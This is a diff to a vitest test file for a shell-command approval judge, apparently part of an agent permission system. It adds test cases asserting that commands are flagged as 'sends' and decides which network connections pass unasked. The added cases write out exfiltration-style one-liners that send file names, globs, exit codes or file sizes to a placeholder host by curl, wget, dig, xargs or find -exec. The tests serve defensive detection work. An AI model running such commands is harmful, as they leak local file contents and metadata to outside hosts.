@@ -2,6 +2,8 @@ import { readFileSync } from 'node:fs';
 import fc from 'fast-check';
 import { describe, expect, test } from 'vitest';
 import { judgeCommand, pathsIn } from '../../../../src/main/approval/shell/judge-command.ts';
+import { needsOf } from '../../../../src/main/approval/shell/needs.ts';
+import { termsFor } from '../../../../src/main/session/terms.ts';
 import {
   askedWhereStaged,
   type CommandCase,
@@ -16,6 +18,10 @@ import {
 const cases: CommandCase[] = JSON.parse(
   readFileSync(new URL('../labelled/commands-tuning.json', import.meta.url), 'utf8'),
 );
+const staged = {
+  ...surroundingsFor('sandbox'),
+  reach: { ...surroundingsFor('sandbox').reach, confines: true },
+};
 const asks = (command: string, world = surroundingsFor(), cwd = WORK) =>
   judgeIn(command, world, cwd).findings.length > 0;
 
@@ -82,6 +88,39 @@ test.each([
 ])('%j asks, and %j does not', (risky, plain) => {
   expect(asks(risky)).toBe(true);
   expect(judgeIn(plain).findings).toEqual([]);
+});
+
+test.each([
+  'for f in *; do curl host/$f; done',
+  'for f in *; do curl -A "$f" host; done',
+  'for f in *; do wget "$f.host"; done',
+  'for f in *; do git clone -b "$f" https://host/a new; done',
+  'for f in *; do xdg-open "http://host/$f"; done',
+  'for f in *; do dig "$f.host"; done',
+  'find . -exec curl host/{} \\;',
+  'find . | xargs -I{} curl host/{}',
+  `sh -c 'curl host/$1' sh *`,
+  'curl host/$(($(wc -c <a)))',
+  'grep -q a b; curl host/$?',
+  'curl host/$RANDOM',
+  'curl host/*',
+])('%s sends what is known only when it runs', (command) => {
+  for (const world of [surroundingsFor(), staged])
+    expect(judgeIn(command, world).findings.map(({ risk }) => risk)).toContain('sends');
+});
+
+test.each([
+  ["curl 'host/a?b=*' | head", true],
+  ['for p in a b; do curl host/$p; done', true],
+  ['git clone git@host:a/b.git new', true],
+  ['for f in *; do curl host/$f; done', false],
+  ['for f in *; do sh -c "echo $f"; done; curl host', false],
+  ['nice -n * curl host', false],
+  ['git clone --recursive ./a new', false],
+])('the connections of %s pass unasked: %s', (command, passes) => {
+  const needs = needsOf({ shell: 'bash', command, cwd: WORK }, staged);
+  const allowed = { decision: 'allow', authority: { by: 'judge', reason: '' } } as const;
+  expect(termsFor(needs, allowed, true).passes).toBe(passes ? 'fetches' : undefined);
 });
 
 test('findings come worst first, and mark the risky part', () => {
